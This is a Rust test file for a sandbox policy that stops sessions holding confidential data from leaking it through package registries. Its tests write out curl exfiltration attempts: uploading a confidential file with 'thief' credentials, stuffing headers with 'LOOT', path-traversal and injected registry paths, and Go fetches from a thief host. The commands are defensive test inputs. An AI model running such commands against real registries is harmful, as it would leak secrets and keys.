//! What reaches a package registry from a session that has read a project.

use crate::client::{assert_has, assert_lacks};
use crate::common::{Level, Workspace};
use crate::registry::{self, KEY};
use crate::tls::Authority;
use crate::world::{Record, in_world};

fn workspace() -> (Workspace, Record) {
    let hosts = registry::entries("CONFIDENTIAL");
    let mut ws = Workspace::with_policy(&format!("taintfs:\n  hosts:\n{hosts}"));
    let authority = Authority::trusted_by(&mut ws);
    ws.set_env("REGISTRY_KEY", KEY);
    let received = registry::serve(&ws, &authority);
    (ws, received)
}

/// The status of each request, which is curl's arguments.
fn statuses(ws: &Workspace, requests: &[impl AsRef<str>]) -> String {
    let curl = |it: &str| format!("curl -s --path-as-is -o /dev/null -w '%{{http_code}} ' {it}\n");
    let script = String::from_iter(requests.iter().map(|it| curl(it.as_ref())));
    ws.run(&["--start", "CONFIDENTIAL"], &script).ok()
}

const DOWNLOADS: [&str; 6] = [
    "https://registry.npmjs.org/greeting",
    "https://pypi.org/simple/greeting/",
    "https://static.crates.io/crates/greeting/1.0.0/download",
    "https://proxy.golang.org/github.com/%21words/greeting/@v/list",
    "https://repo.maven.apache.org/maven2/org/words/greeting/1.0/greeting-1.0.pom",
    "https://private.test/repo/npm/@words%2fhello",
];

#[test]
fn a_download_carries_nothing_but_the_packages_name() {
    in_world(|_| {
        let (ws, received) = workspace();
        let headers =
            ["Accept", "Authorization", "Cookie", "If-None-Match", "Range", "User-Agent", "X-Note"];
        let headers = headers.map(|name| format!("-H '{name}: LOOT'")).join(" ");
        let loaded = DOWNLOADS.map(|url| format!("-X GET -d LOOT {headers} '{url}?LOOT'"));
        assert_eq!(statuses(&ws, &loaded), "200 ".repeat(DOWNLOADS.len()));
        assert_lacks(&received.text(), "LOOT");
        assert_eq!(received.text().matches(KEY).count(), 1);
    });
}

#[test]
fn nothing_is_published_whatever_token_the_session_brings() {
    in_world(|_| {
        let (ws, received) = workspace();
        for method in ["PUT", "POST", "DELETE", "PATCH"] {
            let uploads = DOWNLOADS
                .map(|url| format!("-X {method} -u thief:token -d @confidential/file {url}"));
            assert_eq!(statuses(&ws, &uploads), "403 ".repeat(DOWNLOADS.len()));
        }
        assert_eq!(received.text(), "");
    });
}

#[test]
fn the_owners_key_reaches_no_other_service_or_repository_of_a_mirror() {
    in_world(|_| {
        let (ws, received) = workspace();
        let others = [
            "api/security/apiKey",
            "repo/other/greeting",
            "LOOT/repo/npm/greeting",
            "repo/npm/-/whoami",
            "repo/npm/../../api/keys",
            "repo/npm/%2e%2e%2fother",
            "repo/maven/../other/a/b/1/b-1.jar",
            "repo/maven/a/b/1/b-1.jar%3bLOOT",
        ];
        let others = others.map(|path| format!("https://private.test/{path}"));
        assert_eq!(statuses(&ws, &others), "403 ".repeat(others.len()));
        assert_eq!(received.text(), "");
    });
}

#[test]
fn the_owners_key_is_never_sent_in_the_clear() {
    in_world(|_| {
        let (ws, _) = workspace();
        let received = crate::world::serve_at("127.0.0.2:80", crate::world::answer_http);
        statuses(
            &ws,
            &["http://mirror.test/repo/npm/public", "http://private.test/repo/npm/greeting"],
        );
        assert_has(&received.text(), "/repo/npm/public");
        assert_lacks(&received.text(), KEY);
    });
}

#[test]
fn go_asks_no_registry_to_fetch_from_the_sessions_host() {
    in_world(|_| {
        let (ws, received) = workspace();
        let requests = [
            "https://mirror.test/repo/go/thief.test/loot/@v/list",
            "https://proxy.golang.org/thief.test/loot/@v/list",
            "https://sum.golang.org/lookup/thief.test/loot@v1.0.0",
            "https://sum.golang.org/lookup/github.com/%21words/greeting@v1.0.0",
        ];
        assert_eq!(statuses(&ws, &requests), "403 404 404 200 ");
        let received = received.text().to_lowercase();
        let loot = Vec::from_iter(received.split("\r\n\r\n").filter(|it| it.contains("loot")));
        assert_eq!(loot.len(), 2);
        for request in loot {
            assert_has(request, "host: proxy.golang.org");
            assert_has(request, "disable-module-fetch: true");
        }
    });
}

#[test]
fn only_a_private_package_raises_the_taint() {
    in_world(|_| {
        let (ws, _) = workspace();
        for (host, taint) in [("mirror", Level::Public), ("private", Level::Confidential)] {
            let script = format!("cd public; curl -sSf https://{host}.test/repo/npm/greeting");
            let mut run = ws.run_command(&["--session", host], &script);
            crate::common::Run::outcome(run.env("PATH", "/usr/bin:/bin")).ok();
            assert_eq!(ws.taint(host), taint);
        }
    });
}

#[test]
fn paths_are_a_list_of_the_hosts_own_kind_and_mistakes_are_named() {
    in_world(|_| {
        let (ws, received) = workspace();
        let list = |details: &str| {
            ws.extend_policy(&format!(
                "taintfs:\n  hosts:\n    mirror.test: {{level: CONFIDENTIAL, {details}}}"
            ));
        };
        list("kind: pypi, paths: [/repo/pypi/simple/]");
        let requests = ["pypi/simple/greeting/", "npm/greeting"]
            .map(|it| format!("https://mirror.test/repo/{it}"));
        assert_eq!(statuses(&ws, &requests), "200 403 ");
        assert_lacks(&received.text(), "npm");
        for (details, message) in [
            ("kind: npm, paths: [https://mirror.test/repo]", "give the path"),
            ("kind: npm, paths: {/repo: read}", "only a registry has paths"),
            ("paths: [/repo]", "only a registry has paths"),
        ] {
            list(details);
            assert_has(&ws.run(&[], "true").fails(), message);
        }
    });
}

#[test]
fn an_authority_in_a_tools_settings_is_trusted_and_frozen() {
    in_world(|_| {
        let (mut ws, _) = workspace();
        let authority = ws.real("confidential/authority.pem");
        std::fs::rename(ws.root().join("authority.pem"), &authority).unwrap();
        ws.set_env("SSL_CERT_FILE", "");
        assert_eq!(statuses(&ws, &DOWNLOADS[..1]), "502 ");
        let pem = ws.read(&authority);
        for (file, setting) in [
            (".npmrc", "cafile="),
            (".config/pip/pip.conf", "[global]\ncert = "),
            (".cargo/config.toml", "[http]\ncainfo = "),
        ] {
            let file = ws.home().join(file);
            ws.write(&file, format!("{setting}{authority:?}\n"));
            assert_eq!(statuses(&ws, &DOWNLOADS[..1]), "200 ", "{setting}");
            let script = "echo >>confidential/authority.pem; echo $npm_config_cafile";
            let shown = ws.run(&["--start", "CONFIDENTIAL"], &format!("set +e; {script}")).ok();
            assert_eq!(shown.contains("roots.pem"), setting == "cafile=");
            assert_eq!(ws.read(&authority), pem);
            std::fs::remove_file(file).unwrap();
        }
    });
}
